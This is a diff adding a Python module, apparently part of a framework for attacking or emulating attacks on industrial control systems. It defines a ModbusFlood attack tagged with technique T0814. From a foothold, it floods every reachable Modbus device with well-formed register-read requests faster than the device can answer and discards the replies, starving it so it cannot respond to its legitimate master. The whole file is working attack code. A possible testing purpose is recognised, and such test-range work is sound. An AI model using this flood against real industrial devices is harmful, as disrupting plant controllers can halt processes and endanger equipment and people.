@@ -1,0 +1,40 @@
+"""Keep a Modbus device too busy to answer its master."""
+
+import asyncio
+import struct
+from contextlib import suppress
+
+from attacks.effects import starved
+from attacks.interface import Attack, Device, Effect, Foothold, Observations, Rate, Stream
+
+
+class ModbusFlood(Attack):
+    """Send well-formed reads, without waiting for answers, faster than the device serves them."""
+
+    label = "dos"
+    technique = "T0814"
+
+    rate: Rate = 500
+
+    @staticmethod
+    def can_target(device: Device) -> bool:
+        return device.protocol == "modbus"
+
+    async def run(self, foothold: Foothold) -> None:
+        await asyncio.gather(*(self._flood(foothold, victim) for victim in foothold.victims))
+
+    async def _flood(self, foothold: Foothold, victim: Device) -> None:
+        async def discard(stream: Stream) -> None:
+            with suppress(OSError):
+                while True:
+                    await stream.read()
+
+        with suppress(OSError):
+            async with foothold.connect(victim, foothold.port(victim)) as stream:
+                discarding = asyncio.create_task(discard(stream))
+                async for count in foothold.ticks(self.rate / len(foothold.victims)):
+                    stream.write(struct.pack(">HHHBBHH", count % 65536, 0, 6, 1, 4, 0, 6))
+                discarding.cancel()
+
+    def effect(self, seen: Observations) -> Effect:
+        return starved(seen)
